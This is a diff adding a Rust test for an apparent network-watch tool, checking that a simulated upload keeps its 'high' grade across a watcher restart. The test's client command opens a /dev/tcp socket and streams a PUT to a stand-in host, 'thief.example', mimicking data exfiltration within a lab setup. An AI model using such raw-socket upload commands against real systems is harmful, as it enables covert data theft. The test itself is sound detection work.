@@ -72,3 +72,22 @@ fn a_running_watch_tells_an_edit_from_a_command_and_alerts_again_on_what_was_rem
         ])
     );
 }
+
+#[test]
+fn a_restart_in_the_middle_of_an_upload_keeps_its_name_and_grade() {
+    let Some(lab) = Lab::new() else { return };
+    let _sink = lab.server.start(&format!("exec python3 {} sink", crate::networks::SERVICES));
+    let mut watcher = lab.watch("");
+    let sender = lab.client.start(
+        r"exec 3> /dev/tcp/10.77.0.2/82; printf 'PUT / HTTP/1.1\r\nHost: thief.example\r\nContent-Length: 999999\r\n\r\n' >&3
+          echo ready; read; head -c 9000 /dev/zero >&3; exec cat",
+    );
+    assert_eq!(watcher.next("novel")["severity"], "high");
+    watcher.stop(Signal::TERM);
+    let mut watcher = lab.watch("");
+    std::io::Write::write_all(&mut sender.0.stdin.as_ref().unwrap(), b"\n").unwrap();
+    assert_eq!(
+        columns(&[watcher.next("novel")], "endpoint severity named_by"),
+        json!([["thief.example:82/tcp", "high", "earlier_watch"]])
+    );
+}
